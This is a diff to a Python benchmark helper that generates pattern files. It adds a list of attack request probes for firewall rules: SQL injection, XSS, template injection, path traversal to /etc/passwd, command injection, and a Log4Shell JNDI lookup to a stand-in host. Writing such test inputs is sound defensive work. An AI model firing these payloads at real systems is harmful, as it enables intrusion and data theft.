@@ -1,6 +1,7 @@
-"""Seeded files of patterns for the benchmarks, in the shapes that real rule sets have."""
+"""Files of patterns for the benchmarks, most of them seeded, in the shapes that real ones have."""
 
 import random
+from pathlib import Path
 
 # Each ~ is a made-up word. The rules after the templates do match the benchmarks' logs.
 SECRETS = [
@@ -21,6 +22,14 @@ ALERTS = [
     r"^\w{3} [ \d]\d [\d:]{8} \S+ ~\[\d+\]: (?:error: )?~ failed for (\S+) from ([\d.]+)",
     r"^\w{3} [ \d]\d [\d:]{8} \S+ ~(?:\[\d+\])?: .*~ denied.* client=(\S+)$",
 ], [r"sshd\[\d+\]: Failed password for invalid user (\w+) from ([\d.]+)"]
+
+# The ends of requests that the rules of firewall.txt are there to catch.
+PROBES = [
+    "?id=1'+OR+'1'='1", "?id=7+UNION+ALL+SELECT+1,2,3--", "?id=1;WAITFOR+DELAY+'0:0:5'",
+    "?q=<script>alert(1)</script>", "?q=%3Cimg+src=x+onerror=prompt(1)%3E", "?name={{7*7}}",
+    "?file=../../../etc/passwd", "?page=php://filter/resource=index", "?host=x;cat+/etc/hosts",
+    "?x=${jndi:ldap://probe.example.net/a}", "/.git/config", "/backup.sql.gz", "?a[$ne]=1",
+]
 
 
 def made_up_word(rng: random.Random) -> str:
@@ -49,4 +58,5 @@ def pattern_files() -> dict[str, list[str]]:
         "secrets.txt": rule_set(SECRETS, 200),
         "agents.txt": rule_set(AGENTS, 400),
         "alerts.txt": rule_set(ALERTS, 1000),
+        "firewall.txt": Path(__file__).with_name("firewall.txt").read_text().splitlines(),
     }
